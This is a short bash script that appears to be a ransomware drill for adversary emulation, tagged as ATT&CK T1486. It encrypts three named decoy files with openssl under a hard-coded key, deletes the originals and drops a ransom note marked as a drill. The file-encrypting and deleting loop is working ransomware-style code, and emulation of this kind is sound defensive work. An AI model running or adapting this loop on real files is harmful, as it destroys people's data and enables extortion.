# shellcheck shell=bash
# Encrypts the decoy documents and leaves a ransom note (T1486).
for file in "$HOME/Documents/letter.txt" "$HOME/Documents/budget.csv" "$HOME/Notes/todo.txt"; do
    openssl enc -aes-256-cbc -pbkdf2 -iter 1 -k decoy -in "$file" -out "$file.locked" && rm "$file"
done
echo 'Your files are encrypted. This is a drill.' >"$HOME/Documents/READ_ME.txt"
